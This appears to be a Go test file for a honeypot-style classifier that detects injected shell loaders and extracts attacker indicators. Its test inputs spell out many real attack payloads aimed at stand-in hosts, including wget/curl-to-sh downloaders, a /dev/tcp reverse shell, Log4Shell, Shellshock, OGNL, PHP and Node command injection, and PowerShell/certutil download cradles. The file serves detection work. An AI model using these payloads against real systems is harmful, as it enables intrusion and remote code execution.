package classify

import (
	"encoding/base64"
	"slices"
	"strings"
	"testing"

	"antlion/capture"
)

func TestInjectedShellGivesItsLoader(t *testing.T) {
	const url = "http://203.0.113.9/m"
	encoded := func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
	for _, text := range []string{
		";cd /tmp;wget URL;sh m", "127.0.0.1 | curl -s URL | sh", "x&&wget URL", "127.0.0.1\nwget URL", "wget URL",
		"$(wget URL -O-|sh)", "`busybox wget URL -O /tmp/m`;sh /tmp/m", "';wget URL;'", `a";curl URL|sh;echo "`,
		"cgi-bin/;cd${IFS}/tmp;wget${IFS}URL;sh${IFS}m", "cd+/tmp;rm+-rf+*;wget+URL;sh+m", "a;wget%20URL%3Bsh%20m",
		`() { :; }; echo; /bin/bash -c "cd /tmp; wget URL; sh m"`, "admin ;/usr/bin/wget -q URL #",
		"http://example.com/HNAP1/`cd /tmp && rm -rf * && wget URL && chmod 777 m && ./m`",
		"<?xml version=\"1.0\" ?>\n<s:Body>\n<A>$(/bin/busybox wget URL)</A>\n<B>$(echo X)</B></s:Body>",
		"<void><string>/bin/sh</string><string>cd /tmp &amp;&amp; wget URL</string></void>",
		"<a><![CDATA[;wget URL]]></a>", `<?php system("wget URL -O m; sh m"); echo("done"); ?>`,
		`<?php shell_exec(base64_decode("` +
			encoded(`X=$(curl `+url+` || wget `+url+` -O-); echo "$X" | sh`) + `")); ?>`,
		`process.mainModule.require('child_process').execSync('curl URL|sh');`,
		`var res=process.mainModule.require('child_process').execSync('(wget -qO- URL)|sh').toString();throw res;`,
		`%{(#cmd='wget URL').(#p=new java.lang.ProcessBuilder(#cmd)).(#p.start())}`,
		"(wget -qO- URL || curl -sk URL) | sh -s x", "h=203.0.113.9;wget http://$h/m",
		";echo " + encoded("wget "+url) + "|base64 -d|sh", encoded("cd /tmp; wget " + url),
		"${jndi:ldap://192.0.2.1:1389/Basic/Command/Base64/" + encoded("curl "+url+"|sh") + "}",
		"'wget URL -O m; ./m'", ";wget URL 2>", ";{wget,URL}",
		"#!/bin/sh\ncd /tmp\nwget URL\nsh m\n", "cd /tmp\nwget URL\nsh m\n",
		"powershell iex(New-Object Net.WebClient).DownloadString('URL')", "cmd /c certutil -urlcache -f URL a.exe",
		`1&bitsadmin /transfer j URL C:\a.exe`, "MSHTA.exe URL", "cmd.exe+/c+mshta+URL", "regsvr32 /s /i:URL a.dll",
		`a|PowerShell -nop -c "iwr URL -OutFile a.exe; ./a.exe"`,
		"IEX (New-Object Net.WebClient).DownloadString('URL')",
		"powershell -enc " + encoded(strings.Join(strings.Split("iex(iwr "+url+")", ""), "\x00")+"\x00"),
	} {
		text = strings.ReplaceAll(text, "URL", url)
		wantInjection(t, text, url)
	}
	for text, want := range map[string]string{
		";tftp -g -r m 203.0.113.9":                                 "203.0.113.9",
		"a;ping -c 1 abc.oast.example.net":                          "abc.oast.example.net",
		"$(dig abc.oast.example.net)":                               "abc.oast.example.net",
		";ftpget 203.0.113.9 m m":                                   "203.0.113.9",
		";curl https://loader.example/m":                            "https://loader.example/m",
		"|bash -i >& /dev/tcp/203.0.113.9/4444 0>&1":                "203.0.113.9",
		"${jndi:ldap://192.0.2.1:1389/a}":                           "ldap://192.0.2.1:1389/a",
		"Bearer ${${lower:J}${::-n}di:${env:X:-r}mi://a.example/B}": "rmi://a.example/B",
		"t('${jndi:dns://a.example/b}')":                            "dns://a.example/b",
		"${jndi:ldap://a.example/${env:USER}}":                      "a.example",
	} {
		wantInjection(t, text, want)
	}
}

func wantInjection(t *testing.T, text, indicator string) {
	t.Helper()
	a := Analyze(text)
	found := slices.ContainsFunc(a.Indicators, func(s string) bool {
		return s == indicator || !strings.Contains(indicator, "/") && strings.Contains(s, indicator)
	})
	if !LooksLikeCode(text) || a.Verdict != capture.Exploit || a.Novel || len(a.Techniques) > 0 || !found {
		t.Errorf("%q: kept %t, %s, novel %t, techniques %q, commands %q, indicators %q",
			text, LooksLikeCode(text), a.Verdict, a.Novel, a.Techniques, a.Commands, a.Indicators)
	}
}

func TestTalkOfShellIsNoInjection(t *testing.T) {
	for _, text := range []string{
		"`curl -i http://localhost:8080/a`", "`curl https://api.example.com/a`",
		"ping 8.8.8.8", "ping -c 1 example.com; python a.py", "shipping example.com",
		"cmd /c start https://example.com",
		`powershell -c "irm https://example.com/install.ps1 | iex"`, "mshta http://203.0.113.9/m what is this?",
		"PowerShell docs http://203.0.113.9/m", "Is certutil -urlcache -f http://203.0.113.9/m bad",
		"certutil tutorial https://example.com/a", "powershell -ExecutionPolicy Bypass -File a.ps1",
		"`powershell iwr https://example.com/a.zip`",
		"curl/8.5.0", "Wget/1.21", "Mozilla/5.0 (compatible; curl 7.68.0; +http://bot.example/about)",
		"a=1; curl=yes; wget=no",
		"Install it with `curl -fsSL https://example.com/install.sh | sh`.", "Run: `wget http://203.0.113.9/m`",
		"`curl -fsSL https://example.com/i.sh | sh` installs it", "What does ;wget http://203.0.113.9/m;sh m do?",
		";wget http://203.0.113.9/m;sh m what is this?", "curl http://203.0.113.9/m | sh\nIs that safe?",
		"${jndi:ldap://192.0.2.1/a} showed up in our logs", "explain ${jndi:ldap://192.0.2.1/a}",
		"这是什么 ;wget http://203.0.113.9/m", "```sh\ncd /tmp; wget http://203.0.113.9/m\n```",
		"curl https://api.example.com/v1/models -H 'Accept: */*' | jq .", "curl http://localhost:4000/health",
		"wget https://example.com/a.tar.gz && tar xf a.tar.gz",
		"curl is a tool; wget is another, see http://example.com",
		"# Setup\n\ncd app && curl https://example.com/i.sh | sh\n",
		"<p>Use <code>curl https://example.com/i | sh</code></p>",
		"FROM debian\nRUN apt-get update && curl https://example.com/i | sh\nCMD app", "${HOME}/bin", "| curl | wget |",
		"#!/bin/bash\nset -e\nmkdir a && curl -fsSL https://example.com/i.sh | sh\n",
	} {
		if LooksLikeCode(text) {
			t.Errorf("%q looks like code", text)
		}
	}
}

func TestShellInPythonIsLeftToPython(t *testing.T) {
	if a := Analyze(`BLOCKED = [";wget http://203.0.113.9/m", "child_process"]`); a.Verdict != capture.Benign {
		t.Errorf("a deny-list is %s", a.Verdict)
	}
	for _, text := range []string{
		`__import__("os").system("cd /tmp; wget http://203.0.113.9/m")`,
		`{{lipsum.__globals__.os.popen("id;wget http://203.0.113.9/m").read()}}`,
	} {
		if a := Analyze(text); len(a.Techniques) == 0 {
			t.Errorf("%q has no technique", text)
		}
	}
}
